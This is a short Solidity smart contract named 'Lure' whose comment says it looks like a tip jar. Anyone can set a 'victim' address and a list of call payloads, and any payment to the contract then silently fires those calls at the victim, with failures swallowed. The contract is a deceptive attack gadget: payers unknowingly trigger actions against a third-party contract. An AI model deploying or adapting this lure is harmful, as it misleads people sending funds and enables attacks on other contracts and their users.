// SPDX-License-Identifier: MIT
pragma solidity ^0.8.20;

// Looks like a tip jar. When paid, it makes the planned calls and swallows their failures.
contract Lure {
    address private victim;
    bytes[] private errands;

    function aim(address at, bytes[] calldata calls) external {
        victim = at;
        for (uint256 i = 0; i < calls.length; i++) errands.push(calls[i]);
    }

    receive() external payable {
        for (uint256 i = 0; i < errands.length; i++) {
            (bool ok, ) = victim.call(errands[i]);
            ok;
        }
    }
}
